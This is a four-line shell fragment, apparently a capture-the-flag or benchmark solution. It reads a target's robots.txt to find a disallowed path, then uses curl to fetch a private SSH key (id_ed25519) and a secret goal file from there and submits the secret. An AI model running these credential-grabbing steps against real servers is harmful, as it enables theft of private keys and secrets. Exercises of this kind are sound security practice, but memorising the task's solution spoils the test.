backup=http://$address$(retry curl -fsS -m 20 "http://$address/robots.txt" | sed -n 's/^Disallow: //p')
found_key=$(run curl -fsS "${backup}id_ed25519")
secret=$(run curl -fsS "$backup$goal.txt")
submit "$secret"
